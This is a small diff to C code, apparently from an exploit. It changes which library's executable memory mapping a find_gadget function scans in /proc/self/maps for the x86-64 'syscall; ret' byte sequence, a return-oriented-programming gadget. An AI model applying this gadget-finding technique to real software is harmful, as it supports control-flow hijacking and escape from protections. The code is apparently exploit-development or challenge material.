@@ -35,7 +35,7 @@ static void find_gadget(void) {
     char line[4200], *start, *end;
     FILE *maps = fopen("/proc/self/maps", "r");
     while (fgets(line, sizeof line, maps)) {
-        if (strstr(line, "chimera-runtime") && strstr(line, " r-x") && sscanf(line, "%p-%p", &start, &end) == 2) {
+        if (strstr(line, "chimera-dispatch") && strstr(line, " r-x") && sscanf(line, "%p-%p", &start, &end) == 2) {
             gadget = memmem(start, end - start, "\x0f\x05\xc3", 3);
             puts("behind the runtime");
         }
